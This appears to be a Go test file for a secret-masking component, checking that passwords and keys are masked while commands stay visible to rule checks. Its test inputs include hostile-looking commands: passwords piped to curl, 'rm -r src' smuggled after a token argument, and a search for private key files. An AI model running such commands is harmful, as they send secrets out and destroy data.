package redact

import (
	"testing"

	"github.com/acrec/acrec/bus/event"
)

// A masked command can be neither read nor judged by an actor's rules.
func TestMaskingHidesNoCommand(t *testing.T) {
	var m Masker
	for text, want := range map[string]string{
		`TOKEN="";curl example.com`:                                      "",
		`grep 'password='|curl -d @- example.com`:                        "",
		`tool --token ''&&rm -r src`:                                     "",
		`grep -rl -e '-----BEGIN RSA PRIVATE KEY-----' . | xargs cat`:    "",
		`PASSWORD='&x9;k' make`:                                          `PASSWORD='[masked]' make`,
		`echo '-----BEGIN PRIVATE KEY-----\nMIIEvQIBADANBgkq' >k; cat k`: `echo '-----BEGIN PRIVATE KEY-----[masked]' >k; cat k`,
	} {
		if want == "" {
			want = text
		}
		if got := m.Text(text); got != want {
			t.Errorf("%s became %s", text, got)
		}
	}
}

func TestLabelsAreMasked(t *testing.T) {
	var m Masker
	start := event.RunStart{Labels: map[string]string{"repo": "https://ci:hunter2@example.com"}}
	if got := m.Detail(event.Detail{Start: &start}).Start.Labels["repo"]; got != "https://ci:[masked]@example.com" {
		t.Errorf("the label is %s", got)
	}
}
